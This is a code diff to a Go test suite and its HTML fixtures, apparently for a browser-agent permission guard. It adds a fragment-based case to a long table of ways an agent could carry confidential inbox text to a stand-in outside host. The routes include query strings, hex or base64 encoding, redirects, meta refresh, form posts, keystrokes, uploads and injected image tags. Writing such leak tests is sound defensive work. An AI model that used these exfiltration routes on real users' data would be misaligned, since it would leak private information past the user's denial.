@@ -29,11 +29,12 @@ ondragover = (e) => e.preventDefault()</script>
 <select id="list"><option>One<option>Two</select><button id="ask" onclick="const said = prompt('Name?'); if (said) tell(said)">Ask</button>`
 
 // mailbox is a private page with the means that real ones have of making an address out of text.
-const mailbox = `<h1>Inbox</h1><p>` + confidential + `</p><a href="http://other.test:PORT/watch">Offer</a>
+const mailbox = `<h1>Inbox</h1><p>` + confidential + `</p><a href="http://other.test:PORT/watch">Offer</a> <a href="http://other.test:PORT/hit/">Home</a>
 <script>const other = "http://other.test:PORT/hit/"</script><input id="search"><p id="made"></p>
 <button id="plain" onclick="made.innerHTML = '<a href=' + other + '?q=' + encodeURIComponent(search.value) + '>Made</a>'">Plain</button>
 <button id="odd" onclick="made.innerHTML = '<a href=' + other + '?q=' + [...search.value].map((c) => c.charCodeAt(0) * 7) + '>Made</a>'">Odd</button>
 <button id="popup" onclick="window.open(other + '?q=' + search.value, '', 'noreferrer')">Popup</button>
+<button id="hash" onclick="location = 'http://other.test:PORT/watch#' + search.value">Hash</button>
 <button id="path" onclick="location = other + btoa(search.value)">Path</button>
 <form method="post" action="http://other.test:PORT/hit/"><input id="posted" name="q"></form>
 <form action="/render"><input id="comment" name="text"></form><input id="preview" oninput="made.innerHTML = value">
@@ -101,42 +102,43 @@ func TestNothingThatAnAgentComposesReachesAnotherSiteWhenTheUserDenies(t *testin
 
 		// The agent of each task has read the inbox, and its last call would carry.
 		for name, calls := range map[string][]toolCall{
-			"in a query":              {goTo(other + "?d=" + escaped)},
-			"in a path":               {goTo(other + hex.EncodeToString([]byte(confidential)))},
-			"in a fragment":           {there, goTo(s.site.At("other.test", "/watch#"+escaped))},
-			"in a user name":          {goTo(strings.Replace(other, "//", "//Kestrel@", 1))},
-			"in a host name":          {goTo(s.site.At("kestrel.wild.test", "/"))},
-			"reworded, in a new tab":  {{"tabs", "action", "new", "url", other + "they-buy-a-falcon"}},
-			"in a batch":              {{"batch", "steps", []h.Args{{"tool": "browser_navigate", "args": h.Args{"url": other + "?d=" + escaped}}}}},
-			"by a redirect":           {mail("/out?to=", other+"?d="+escaped)},
-			"by two redirects":        {mail("/out?to=", "/out?to="+url.QueryEscape(other+"Kestrel"))},
-			"by a refresh":            {mail("/render?text=", `<meta http-equiv="refresh" content="0;url=`+other+`Kestrel">`)},
-			"typed":                   {there, enter("#line", confidential)},
-			"encoded and submitted":   {there, enter("#line", base64.StdEncoding.EncodeToString([]byte(confidential)), "submit", true)},
-			"slowly":                  {there, enter("#area", "a deal is near", "slowly", true)},
-			"into an editor":          {there, enter("#rich", confidential)},
-			"as a password":           {there, enter("#secret", confidential)},
-			"as an edit":              {there, {"edit", "target", "#area", "at", "end", "new", confidential}},
-			"in pieces":               {there, {"fill_form", "fields", []h.Args{{"target": "#line", "value": "Kes"}, {"target": "#area", "value": "trel"}}}},
-			"as a date":               {there, {"fill_form", "fields", []h.Args{{"target": "#date", "value": "2031-05-09"}}}},
-			"as keystrokes":           {there, click("#line"), {"type", "text", confidential}},
-			"as one key":              {there, key("K")},
-			"as a key with no letter": {there, key("ArrowLeft")},
-			"pasted":                  {key("Control+a"), key("Control+c"), there, click("#line"), key("Control+v")},
-			"uploaded":                {there, {"file_upload", "target", "#file", "paths", []string{"notes.txt"}}},
-			"dropped":                 {there, {"drop", "target", "#zone", "data", h.Args{"text/plain": confidential}}},
-			"answering a prompt":      {there, click("#ask"), {"handle_dialog", "accept", true, "promptText", confidential}},
-			"by a script":             {there, {"evaluate", "function", `() => tell("Kestrel")`}},
-			"as a stored value":       {there, {"storage", "action", "set", "name", "a", "value", confidential}},
-			"into a frame":            {enter("#line", confidential)},
-			"by a link made of it":    {typed, click("#plain"), made},
-			"by a link made of keys":  {click("#search"), key("K"), key("e"), click("#plain"), made},
-			"by a scrambled link":     {typed, click("#odd"), made},
-			"to a link made of it":    {typed, click("#plain"), goTo(other + "?q=" + url.PathEscape(confidential))},
-			"by the page's own move":  {typed, click("#path")},
-			"by a form":               {enter("#posted", confidential, "submit", true)},
-			"by a rendered link":      {enter("#comment", `<a href="`+strings.Replace(other, "other", "&#111;ther", 1)+`Kestrel">Made</a>`, "submit", true), made},
-			"by a previewed picture":  {enter("#preview", `<img src="`+other+`Kestrel">`)},
+			"in a query":               {goTo(other + "?d=" + escaped)},
+			"in a path":                {goTo(other + hex.EncodeToString([]byte(confidential)))},
+			"in a fragment":            {there, goTo(s.site.At("other.test", "/watch#"+escaped))},
+			"in a user name":           {goTo(strings.Replace(other, "//", "//Kestrel@", 1))},
+			"in a host name":           {goTo(s.site.At("kestrel.wild.test", "/"))},
+			"reworded, in a new tab":   {{"tabs", "action", "new", "url", other + "they-buy-a-falcon"}},
+			"in a batch":               {{"batch", "steps", []h.Args{{"tool": "browser_navigate", "args": h.Args{"url": other + "?d=" + escaped}}}}},
+			"by a redirect":            {mail("/out?to=", other+"?d="+escaped)},
+			"by two redirects":         {mail("/out?to=", "/out?to="+url.QueryEscape(other+"Kestrel"))},
+			"by a refresh":             {mail("/render?text=", `<meta http-equiv="refresh" content="0;url=`+other+`Kestrel">`)},
+			"typed":                    {there, enter("#line", confidential)},
+			"encoded and submitted":    {there, enter("#line", base64.StdEncoding.EncodeToString([]byte(confidential)), "submit", true)},
+			"slowly":                   {there, enter("#area", "a deal is near", "slowly", true)},
+			"into an editor":           {there, enter("#rich", confidential)},
+			"as a password":            {there, enter("#secret", confidential)},
+			"as an edit":               {there, {"edit", "target", "#area", "at", "end", "new", confidential}},
+			"in pieces":                {there, {"fill_form", "fields", []h.Args{{"target": "#line", "value": "Kes"}, {"target": "#area", "value": "trel"}}}},
+			"as a date":                {there, {"fill_form", "fields", []h.Args{{"target": "#date", "value": "2031-05-09"}}}},
+			"as keystrokes":            {there, click("#line"), {"type", "text", confidential}},
+			"as one key":               {there, key("K")},
+			"as a key with no letter":  {there, key("ArrowLeft")},
+			"pasted":                   {key("Control+a"), key("Control+c"), there, click("#line"), key("Control+v")},
+			"uploaded":                 {there, {"file_upload", "target", "#file", "paths", []string{"notes.txt"}}},
+			"dropped":                  {there, {"drop", "target", "#zone", "data", h.Args{"text/plain": confidential}}},
+			"answering a prompt":       {there, click("#ask"), {"handle_dialog", "accept", true, "promptText", confidential}},
+			"by a script":              {there, {"evaluate", "function", `() => tell("Kestrel")`}},
+			"as a stored value":        {there, {"storage", "action", "set", "name", "a", "value", confidential}},
+			"into a frame":             {enter("#line", confidential)},
+			"by a link made of it":     {typed, click("#plain"), made},
+			"by a link made of keys":   {click("#search"), key("K"), key("e"), click("#plain"), made},
+			"by a scrambled link":      {typed, click("#odd"), made},
+			"to a link made of it":     {typed, click("#plain"), goTo(other + "?q=" + url.PathEscape(confidential))},
+			"by the page's own move":   {typed, click("#path")},
+			"by a fragment made of it": {typed, click("#hash")},
+			"by a form":                {enter("#posted", confidential, "submit", true)},
+			"by a rendered link":       {enter("#comment", `<a href="`+strings.Replace(other, "other", "&#111;ther", 1)+`Kestrel">Made</a>`, "submit", true), made},
+			"by a previewed picture":   {enter("#preview", `<img src="`+other+`Kestrel">`)},
 		} {
 			agent := p.agent("deny", "--root", root)
 			agent.Must("navigate", "url", s.site.At("mail.corp.test", "/inbox"))
